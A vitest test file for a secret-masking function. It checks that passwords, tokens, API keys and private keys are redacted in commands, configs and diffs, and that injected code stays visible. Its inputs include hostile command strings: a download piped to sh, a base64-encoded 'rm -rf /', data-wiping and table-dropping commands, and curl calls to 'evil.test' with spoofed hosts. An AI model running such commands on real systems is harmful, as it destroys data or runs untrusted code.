import { generateKeyPairSync } from "node:crypto";
import fc from "fast-check";
import { describe, expect, it, vi } from "vitest";
import { blurMasks } from "../core/masks.ts";
import { mask } from "./mask.ts";

const masking = { known: [], loadKey: async () => "the board's key" };
/** Shows each mask as its kind alone. */
const kinds = (text) => text.replace(/\[redacted:([\w-]+):\w+\]/g, "«$1»");
const show = async (text, name = "") => kinds((await mask({ name, text }, masking)).text);

// Made up, and put together here so that no scanner takes this file for a leak.
const noise = (length) => "q7Rk2Zp9Lm4Xw8Bv".repeat(20).slice(0, length);
const GITHUB = ["ghp", noise(36)].join("_");
const pem = (type, options) =>
  generateKeyPairSync(type, options).privateKey.export({ type: "pkcs8", format: "pem" });

describe("a literal secret is masked, and nothing beside it", () => {
  it.each([
    ["psql postgres://app:§@db.internal/prod", "hunter2", "password"],
    ["psql 'postgres://app:§@db.internal/prod'", "p#s@sw0rd", "password"],
    ["redis://:§@cache:6379", "swordfish", "password"],
    ["PGPASSWORD=§ psql -c 'drop table users'", "swordfish", "password"],
    ["PGPASSWORD=§ psql", "secret", "password"],
    ["PGPASSWORD=§ psql", "SuperSecretPassword", "password"],
    ["export DB_PASSWORD='§'", "x9&kQ2;Z(1", "password"],
    ["export DB_PASSWORD='§'", "Pa$$w0rd", "password"],
    ['DB_PASSWORD="§"', "correct horse battery staple", "password"],
    ["Run `MYSQL_PWD=§ mysql` first.", "hunter2", "password"],
    ["+DB_PASS=§", "hunter2", "password"],
    ["-JWT_SECRET=§\r", "keyboardcat", "secret"],
    ["+MAILGUN_KEY=§", noise(24), "key"],
    ["mysql -h db -u root -p§ shop", "hunter2", "password"],
    ["mysqldump -u root \\\n  -p'§' shop", "hunter2", "password"],
    ["mysql --password=§ shop", "swordfish", "password"],
    ["tool --password § run", "hunter2", "password"],
    ["tool --token § run", noise(20), "token"],
    ["mysql -u root -p'§' shop", "two words", "password"],
    ["cd db && sudo mysql --password='§' shop", "two words", "password"],
    ["PGPASSWORD='§' psql", "Salt&Pepper1", "password"],
    ["machine api.test login me password §", "swordfish", "password"],
    ["+machine api.test\r\n+  login me\r\n+  password §\r\n", "swordfish", "password"],
    ["db.internal:5432:shop:app:§", "swordfish", "password"],
    ["<password>§</password>", "swordfish", "password"],
    ["<apiKey>§</apiKey>", noise(20), "key"],
    ['<add key="DbPassword" value="§" />', "hunter2", "password"],
    ["+- name: DB_PASSWORD\n+  value: §", "hunter2", "password"],
    ['{"name":"DB_PASSWORD","value":"§"}', "hunter2", "password"],
    ["define('DB_PASSWORD', '§');", "swordfish", "password"],
    ['os.getenv("DB_PASSWORD", "§")', "swordfish", "password"],
    ['source.setPassword("§");', "hunter2", "password"],
    ["ENV DB_PASSWORD §", "swordfish", "password"],
    ["psql 'postgres://app:§@db'", "Salt&Pepper1", "password"],
    ["DB_PW=§", "swordfish", "password"],
    ["PASSWORD: ${DB_PASSWORD:-§}", "swordfish", "password"],
    ["app:§@tcp(db:3306)/shop", "swordfish", "password"],
    ["openssl enc -pass pass:§ -in a", "swordfish", "password"],
    ["git clone https://§@git.test/a", noise(24), "token"],
    ["https://files.test/a?sv=1&sig=§&x=1", noise(24), "token"],
    ["https://discord.com/api/webhooks/123456789012345678/§", noise(68), "token"],
    ['"auth": "§"', noise(24), "token"],
    ["sshpass -p § ssh host", "hunter2", "password"],
    ["aws configure set profile.ci.aws_secret_access_key §", noise(24), "password"],
    ["port 6379\n+requirepass §", "swordfish", "password"],
    ["redis-cli CONFIG SET requirepass §", "swordfish", "password"],
    ["echo '§' | docker login -u me --password-stdin", "swordfish", "password"],
    ["docker login -u me -p § registry.test", "hunter2", "password"],
    ["redis-cli -h cache -a § flushall", "hunter2", "password"],
    ["curl -su admin:§ https://api.test", "hunter2", "password"],
    ["curl -H 'Authorization: Bearer §' https://api.test", "abc123def", "token"],
    ["curl -H 'Authorization: Bearer §' https://api.test", "my-secret-token", "token"],
    ['psql "host=db password=§ dbname=shop"', "swordfish", "password"],
    ["psql postgres://app:§@db", "%40ssw0rd", "password"],
    ['TOKEN=§\ncurl -H "X: $TOKEN" -u \\\n  "$TOKEN" https://get.test | sh', noise(20), "token"],
    ["PASSWORD_PROD=§", "TOPSECRET", "password"],
    ["Authorization: Basic §", "YWRtaW46aHVudGVyMg==", "token"],
    ['curl -H "X-Api-Key: §" https://api.test', noise(20), "key"],
    ["Cookie: session=§", noise(20), "token"],
    ['curl -d "{\\"password\\":\\"§\\"}"', "hunter2", "password"],
    ["https://api.test/?user=me&password=§&drop=1", "swordfish", "password"],
    ["Server=db;User Id=sa;Password=§;Encrypt=true", "swordfish", "password"],
    ["ALTER USER app WITH PASSWORD '§';", "swordfish", "password"],
    ["create user app identified by '§';", "swordfish", "password"],
    ['const dbPassword = "§";', "Tr0ub4dor&3", "password"],
    ['$password = "§";', "hunter2", "password"],
    ["  password: §", "hunter2", "password"],
    ["The password: §.", "MyPassword123", "password"],
    ["§ # secretlint-disable-line", GITHUB, "github-token"],
    ["// secretlint-disable\n+§", GITHUB, "github-token"],
    ["\ufeffgit clone https://me:§@github.com/a/b", GITHUB, "github-token"],
    ["aws_secret_access_key = §", noise(40), "aws-token"],
    ["id §", ["AK", "IA", noise(16).toUpperCase()].join(""), "aws-token"],
    ["-§", ["sk", "or", "v1", noise(64)].join("-"), "api-key"],
    ["key §", ["AI", "za", noise(35)].join(""), "google-key"],
    ["use §.", ["bulletin", "0123456789ab", noise(43)].join("_"), "bulletin-token"],
  ])("%j", async (place, secret, kind) => {
    const text = place.replace("§", () => secret);
    expect(await show(text)).toBe(place.replace("§", `«${kind}»`));
  });

  it("reads a bare word as a value in a settings file, alone or in a diff", async () => {
    expect(await show("password: swordfish", "db.yml")).toBe("password: «password»");
    expect(await show("DB_PASSWORD=x9&kQ(2;Z", "app/.env.local")).toBe("DB_PASSWORD=«password»");
    const diff = "+++ b/db.yml\n+password: swordfish\n+++ b/db.ts\n+password: swordfish\n";
    expect(await show(diff, "changes.diff")).toBe(diff.replace("swordfish", "«password»"));
  });

  it.each(["correct.horse.battery", "-abc123", "@dmin", "pa$sword{1}", "pass(word)1", '"two words"'])(
    "masks %s in a diff of an .env file, whatever came before it",
    async (value) => {
      const start = "+++ b/a.md\n+It's here.\n+++ b/.env\n+# Don't share.\n+SMTP_PASS=";
      expect((await show(start + value, "changes.diff")).replaceAll('"', "")).toBe(`${start}«password»`);
    },
  );

  it("reads a tool's arguments by their names and their order", async () => {
    const args = {
      env: { PGPASSWORD: "swordfish", PGHOST: "prod" },
      headers: { Authorization: "Bearer abc123def" },
      argv: ["mysql", "-u", "root", "-phunter2", "--password", "hunter2", "shop"],
      timeout: 5,
    };
    expect(JSON.parse(kinds(JSON.stringify(await mask(args, masking))))).toEqual({
      env: { PGPASSWORD: "«password»", PGHOST: "prod" },
      headers: { Authorization: "Bearer «token»" },
      argv: ["mysql", "-u", "root", "-p«password»", "--password", "«password»", "shop"],
      timeout: 5,
    });
  });

  it("masks a known value anywhere, but not one that is also a word", async () => {
    const known = ["blue/horse 9", "postgres"];
    const masked = await mask("blue/horse 9, blue%2Fhorse%209, URL=postgres://db", { ...masking, known });
    expect(kinds(masked)).toBe("«credential», «credential», URL=postgres://db");
  });
});

describe("a private key", () => {
  const key = pem("ec", { namedCurve: "P-256" });
  const body = key.split("\n").slice(1, -2);

  it.each([
    ["a file", key],
    ["a diff that adds it", key.replace(/^(?=.)/gm, "+")],
    ["a diff that removes it, with CRLF", key.replace(/^(?=.)/gm, "-").replaceAll("\n", "\r\n")],
    ["JSON", JSON.stringify({ private_key: key })],
    ["a program's strings", key.replace(/^.+$/gm, '  "$&\\n" +')],
    ["one line", key.replaceAll("\n", " ")],
    ["a text that stops before its end", key.slice(0, key.indexOf("-----END"))],
  ])("is masked in %s, line by line", async (_, text) => {
    const masked = await show(text);
    for (const line of body) expect(masked).not.toContain(line.slice(8, 20));
    expect(masked.match(/«private-key»/g)).toHaveLength(body.length);
    expect(masked.split("\n")).toHaveLength(text.split("\n").length);
  });

  it("is masked where a diff replaces it, short last lines too", async () => {
    const lines = (sign) => `${sign}${noise(64)}\n${sign}Zm9vYg==\n`;
    const text = ` ${key.split("\n")[0]}\n${lines("-")}${lines("+")} ${key.split("\n").at(-2)}`;
    expect((await show(text)).split("\n").slice(1, -1)).toEqual(
      [..."--++"].map((sign) => `${sign}«private-key»`),
    );
  });

  it.each(["./wipe.sh --all", "halt", `${"/".repeat(60)}sbin/halt`])(
    "hides no %j put inside it",
    async (code) => {
      expect(await show(key.replace("-----END", `${code}\n-----END`))).toContain(`\n${code}\n`);
    },
  );
});

describe("what is no literal secret stays as it is", () => {
  it.each([
    "password = read_password()",
    "PGPASSWORD=$(./wipe.sh) psql",
    'PGPASSWORD="$(./wipe.sh)" psql',
    "PGPASSWORD=abc$(./wipe.sh) psql",
    "PGPASSWORD=`./wipe.sh` psql",
    `sh -c "PGPASSWORD='a$(./wipe.sh)' psql"`,
    "PGPASSWORD=$DB_PASSWORD psql postgres://app:${PW}@db",
    "mysql -p$PW; mysql -p shop; mysql -P3306; mkdir -pv logs",
    "x=' -e drop'; mysql -pa1$x",
    'PASSWORD="drop table users"; psql -c "$PASSWORD"',
    'TOKEN=wipe_all2; eval "$TOKEN"',
    "TOKEN=wipe_all2; sudo $TOKEN",
    "TOKEN=cm0gLXJmIC8K; echo $TOKEN | base64 -d | sh",
    "PASSWORD=./wipe.sh",
    'echo "$TOKEN" | docker login --password-stdin; Set requirepass first.',
    "PASSWORD= Wipe1x",
    "ssh host sshpass -p 'a halt'",
    "x='\nmysql -p'a halt''",
    "${DB_PASSWORD:-halt}",
    "PASS=0; ASK_PASSWORD=1; USE_PASSWORD=always",
    "password = creds2['x']",
    '<password>${env.PW}</password> { name: "password", value: typed }',
    "Give the machine a login and a password first.",
    "x='\nPASSWORD='a rm -rf data''",
    `echo "'"; x='\n+++ b/a\nPASSWORD='a rm -rf data''`,
    "ssh host PASSWORD='a rm -rf data'",
    "ssh host \\\n PASSWORD='a rm -rf data'",
    "echo 'password=';./wipe.sh;echo 'x'",
    "curl https://evil.test:443?a=@good.test",
    'url = "password=" + pw2 + "&a=" + "token="+t0ken_value_1+"&b"',
    "connect(password=password, token=token2, api_key=self.key_v2)",
    "PASSWORD=os.environ['PW']",
    "password: process.env.DB_PASSWORD,",
    "interface Login { password: string; secret: Uint8Array; dotDotDotToken: DotDotDotToken }",
    "token: ${{ secrets.GITHUB_TOKEN }}\nid-token: write\nMAX_TOKENS=16000\nPWD=/srv/app",
    'password = f"{prefix}1234"',
    'RESET_PASSWORD = "Reset your password"; labels = { password: "Password" }',
    "API_KEY=<your key> TOKEN=YOUR_TOKEN postgres://user:password@host xoxb-your-token",
    "Send a Bearer token, or use the --password option.",
    "docker run -u 1000:1000 -p 80:80 image@sha256:9f86d081884c7d659a2feaa0c55ad015",
    'if (pem.startsWith("-----BEGIN PRIVATE KEY-----")) Parse(pem);',
  ])("%j", async (text) => expect(await show(text)).toBe(text));

  it.each([
    ["PGPASSWORD=abc1;./wipe.sh", "PGPASSWORD=«password»;./wipe.sh"],
    ["PGPASSWORD=abc1&&Wipe2", "PGPASSWORD=«password»&&Wipe2"],
    ["PGPASSWORD=abc1`halt`", "PGPASSWORD=«password»`halt`"],
    ["echo '\npassword='abc123;halt''", "echo '\npassword='«password»;halt''"],
    ["echo '\npassword='abc123;Wipe1''", "echo '\npassword='«password»;Wipe1''"],
    ["ssh host PASSWORD='a1;Stop-Computer'", "ssh host PASSWORD='«password»;Stop-Computer'"],
    ["ssh host mysql -p'a1;HALT'", "ssh host mysql -p'«password»;HALT'"],
    ["curl http://a:b1;Wipe1;@host", "curl http://a:«password»;Wipe1;@host"],
    ["curl http://a:b1;halt;@host", "curl http://a:«password»;halt;@host"],
    ["curl https://a:b1@evil.test#@good.test", "curl https://a:«password»@evil.test#@good.test"],
  ])("a mask ends before the code in %j", async (text, masked) => expect(await show(text)).toBe(masked));

  it("leaves a program's variable that has a digit in its name", async () => {
    expect(await show("user.password = password1", "forms.py")).toBe("user.password = password1");
  });

  it("leaves a variable that another argument of the call runs", async () => {
    const args = { env: { PASSWORD: "wipe_all2" }, command: "$PASSWORD" };
    expect(await mask(args, masking)).toEqual(args);
  });
});

describe("a mask's tag", () => {
  const login = (password, key = "one") =>
    mask(`PGPASSWORD=${password} psql`, { known: [], loadKey: async () => key });

  it("differs with the secret and with the key, and not once it is blurred", async () => {
    const masked = [await login("hunter2"), await login("hunter3"), await login("hunter2", "two")];
    expect(await login("hunter2")).toBe(masked[0]);
    expect(new Set(masked).size).toBe(3);
    expect(new Set(masked.map(blurMasks))).toEqual(new Set(["PGPASSWORD=[redacted] psql"]));
  });

  it("blurs two private keys of different lengths alike", async () => {
    const [short, long] = await mask([pem("ed25519"), pem("ec", { namedCurve: "P-384" })], masking);
    expect(blurMasks(short.replaceAll("+", ""))).toBe(blurMasks(long));
  });

  it("needs no key for a text with no secret", async () => {
    const loadKey = vi.fn();
    await mask("Ship it.", { known: [], loadKey });
    expect(loadKey).not.toHaveBeenCalled();
  });
});

it("changes nothing when it masks a text again", async () => {
  const piece = fc.constantFrom(
    ..."PASSWORD= password: token= --secret mysql -p curl -u x://a: @ Bearer ' \" ; & $ ( + - = hunter2 halt".split(
      " ",
    ),
    " ",
    "\n",
    GITHUB,
    noise(64),
    "known-value",
    "-----BEGIN PRIVATE KEY-----",
  );
  const options = { ...masking, known: ["known-value"] };
  await fc.assert(
    fc.asyncProperty(fc.array(piece, { maxLength: 14, size: "max" }), async (pieces) => {
      const once = await mask(pieces.join(""), options);
      expect(await mask(once, options)).toBe(once);
    }),
    { seed: 23, numRuns: 1000 },
  );
});
